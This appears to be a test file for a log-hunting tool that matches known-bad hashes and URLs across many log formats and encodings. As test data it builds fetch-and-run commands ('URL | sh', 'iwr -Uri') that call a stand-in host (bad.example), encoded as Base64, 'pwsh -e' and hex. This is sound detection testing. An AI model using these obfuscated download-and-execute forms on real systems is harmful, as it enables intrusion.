// How a log may hide a value, and how it may have been saved. Each is searched both with and without the scan of its bytes.
import { createCipheriv, hash } from 'node:crypto';
import { expect, test } from 'vitest';
import { enrichedWith, hunted, knowing, unfiltered } from '../support/logs.js';

const [MD5, SHA1, SHA256] = ['md5', 'sha1', 'sha256'].map((name) => hash(name, 'a sample'));
const [HOST, PATH] = ['bad.example', '/get/a.exe'];
const URL = `http://${HOST}${PATH}`;
const MARKED = ['https://bad.example/p#top', 'https://bad.example/f?a=1+2&b=%41', 'https://bad.example/été'];
const known = knowing(MD5, SHA1, SHA256, URL, ...MARKED);

async function found(log, options) {
  const [quick, full] = [await hunted(known, { log, ...options }), await hunted(unfiltered(known), { log, ...options })];
  expect(quick.rows, log).toEqual(full.rows);
  return full;
}

const indicatorsIn = async (text) => [
  ...new Set((await found(`${JSON.stringify({ text })}\n`)).rows.map((row) => row.indicator)),
];
const inBytes = (digits, name) => Buffer.from(digits, 'hex').toString(name);

test('a URL is found wherever it stands in a command that is encoded', async () => {
  for (const lead of ['', 'a ', 'ab ', 'iwr -Uri ', 'échos ']) {
    const command = `${lead}${URL} | sh`;
    const [narrow, wide] = [Buffer.from(command), Buffer.from(command, 'utf16le')];
    for (const text of [
      `echo ${narrow.toString('base64')} | base64 -d`,
      `/run/${narrow.toString('base64url')}`,
      `pwsh -e ${wide.toString('base64')}`,
      wide.swap16().toString('base64'),
      Buffer.from(`pwsh -e ${Buffer.from(command, 'utf16le').toString('base64')}`).toString('hex'),
      Buffer.from(command.replaceAll(' ', '\0')).toString('hex').toUpperCase(),
      `EXEC(0x${Buffer.from(command, 'utf16le').toString('hex')})`,
      Buffer.from(' '.repeat(45) + command)
        .toString('base64')
        .replace(/.{76}/g, '$&\r\n'),
      `?cmd=${encodeURIComponent(narrow.toString('base64'))}`,
    ])
      expect.soft(await indicatorsIn(text), text).toEqual([URL]);
  }
});

test('a hash is found with a prefix, with padding, in groups and in Base64, but not inside a longer word', async () => {
  for (const digits of [MD5, SHA1, SHA256]) {
    const groups = [' ', ':', '-'].map((between) => digits.toUpperCase().match(/../g).join(between));
    const padded = [`0000${digits}`, digits.padStart(66, '0'), digits.padEnd(72, '0'), digits.padStart(64, '0')];
    const inBase64 = [inBytes(digits, 'base64'), `sha256-${inBytes(digits, 'base64')}`, `id=${inBytes(digits, 'base64url')};`];
    for (const text of [`0x${digits}`, `\\x${digits}`, `SHA256${digits}`, ...padded, ...groups, ...inBase64, btoa(digits)])
      expect.soft(await indicatorsIn(text), text).toEqual([digits]);
    for (const text of [`a${digits}`, `${digits}0`, `1000${digits}`, `IMPHASH=${digits}`, `x${inBytes(digits, 'base64')}`])
      expect.soft(await indicatorsIn(text), text).toEqual([]);
  }
});

test("URL Defense's marks are replaced by the characters that it has moved", async () => {
  const link = (url, moved) => `https://urldefense.example/v3/__${url}__;${Buffer.from(moved).toString('base64url')}!!Ab!Cd$`;
  expect(await indicatorsIn(link('https://bad.example/p*top', '#'))).toEqual([MARKED[0]]);
  expect(await indicatorsIn(link('https:/bad.example/f?a=1*2&b**A41', '+=%'))).toEqual([MARKED[1]]);
  expect(await indicatorsIn(link('https://bad.example/**At**A', 'éé'))).toEqual([MARKED[2]]);
  expect(await indicatorsIn(link('https://bad.example/*t*', 'éé'))).toEqual([MARKED[2]]);
});

test.each(['#011', '\\t', '\\011', '\\x09', '^I', '<009>'])(
  'a tab that a forwarder has written as %s ends a word',
  async (tab) => {
    const lines = [
      `LEEF:1.0|V|P|1|2|a=1${tab}host=${HOST}${tab}url=${PATH}`,
      `1${tab}${SHA1}${tab}2`,
      `x${tab}${HOST}${PATH}${tab}2`,
    ];
    const log = lines.map((line) => `Jan  2 03:04:05 gate ${line}\n`).join('');
    expect((await found(log)).rows.map(({ line, field, indicator }) => [line, field, indicator])).toEqual([
      [1, 'url', URL],
      [2, 'message', SHA1],
      [3, 'message', URL],
    ]);
    expect((await enrichedWith(known, log)).text).toContain(`url=${PATH}${tab}threat_verdict=malicious${tab}`);
  },
);

const [GOOD, BAD] = ['good.example', HOST].map((host) => JSON.stringify({ host, uri: PATH }));
const ZEEK = `#separator \\x09\n#fields\tts\thost\turi\n1\t${HOST}\t${PATH}\n`;

test.each([
  ['a line above a Zeek header', `==> http.log <==\n${ZEEK}`, 'zeek', 4],
  ['a line above a W3C header', `copied\n#Fields: cs-host cs-uri-stem\n${HOST} ${PATH}\n`, 'w3c', 3],
  ['a line above an array', `Results:\n[\n ${GOOD},\n ${BAD}\n]`, 'json', 4],
  ['Zeek with bare CRs', ZEEK.replaceAll('\n', '\r'), 'zeek', 3],
  ['NDJSON with bare CRs', `${GOOD}\r${BAD}\r${GOOD}`, 'ndjson', 2],
  ['pairs with bare CRs', `a=1 b=2\rhost=${HOST} uri=${PATH}\r`, 'kv', 2],
  ['NDJSON with commas', `${GOOD},\n${BAD},\n${GOOD}\n`, 'ndjson', 2],
  ['NDJSON with a lost line break', `${GOOD}\n${GOOD}\n${GOOD}${BAD}\n`, 'ndjson', 3],
  ['many lines above a Zeek header', `${'a note\n'.repeat(30)}${ZEEK}`, 'zeek', 33],
  ['two exports with other columns', `a,b,c\n1,2,3\nuri,n,host\n${PATH},4,${HOST}\n`, 'csv', 4],
  ['lines that end in two CRs', `${GOOD}\r\r\n${GOOD}\r\r\n${BAD}\r\r\n`, 'ndjson', 3],
  ['rows without their header', `1767225600.5\tCa\t192.0.2.1\t80\tGET\t${HOST}\t${PATH}\t-\n`, 'csv', 1],
  ['rows as lists', `{"columns":["a","b"],"table":[["${HOST}","${PATH}"]]}\n`, 'ndjson', 1],
  ["Python's dictionaries", `{'host': '${HOST}', 'uri': '${PATH}'}\n`, 'json', 1],
  ['any XML', `<entry><host>${HOST}</host><path>${PATH}</path></entry>\n`, 'csv', 1],
  ['colours', `a b\nGET http://\x1b[01;31m\x1b[Kbad\x1b[m\x1b[K.example${PATH}\x1b[0m ok\n`, 'lines', 2],
])('a split URL is found in %s', async (_, log, format, line) => {
  expect(await found(log)).toMatchObject({ formats: [format], rows: [{ line, indicator: URL }] });
});

test('a line of many objects takes no longer than its size needs', async () => {
  const { events, rows } = await hunted(unfiltered(known), {
    log: `{}\n{}\n${'{"a":1}'.repeat(20_000)}${BAD}\n`,
    format: 'ndjson',
  });
  expect([events, rows.map(({ line, event }) => [line, event])]).toEqual([20_003, [[3, 20_003]]]);
});

test('Base64 and hex of binary data give only the text that is in them', async () => {
  const noise = createCipheriv('aes-128-ctr', Buffer.alloc(16), Buffer.alloc(16)).update(Buffer.alloc(700_000));
  const hosts = knowing(URL, 'listed.example', '192.0.2.1');
  for (const name of ['base64', 'hex']) {
    const eventOf = (...parts) => `{"payload":"${Buffer.concat(parts).toString(name)}"}\n`;
    expect(await hunted(hosts, { log: eventOf(noise) })).toMatchObject({ scanned: 1 });
    const log = eventOf(noise, Buffer.from(`\x01 ${URL} \x01`), noise);
    expect(await hunted(hosts, { log })).toMatchObject({ matched: 1, partial: 0, host: 1 });
  }
});

test('a log in UTF-16 that goes on in another encoding is reported', async () => {
  const start = Buffer.from(`\ufeff${BAD}\r\n{"note":"あいうえおかきくけこ上"}\r\n`, 'utf16le');
  expect(await hunted(known, { log: start })).toMatchObject({ matched: 1, unreadable: [] });
  expect(await hunted(known, { log: Buffer.concat([start, Buffer.from(`${BAD}\r\n`)]) })).toMatchObject({
    matched: 1,
    unreadable: [['-', expect.stringContaining('another encoding')]],
  });
});

test('a row shows every member of a list, and counts each object of a line', async () => {
  const log = `${GOOD}${GOOD}\n${JSON.stringify({ url: URL, users: ['ann', 'bo'], files: [{ name: 'a' }, { name: 'b' }] })}\n`;
  const { rows } = await found(log, { format: 'ndjson', show: ['users', 'files.name'] });
  expect(rows).toMatchObject([{ event: 3, shown: ['ann, bo', 'a, b'] }]);
});
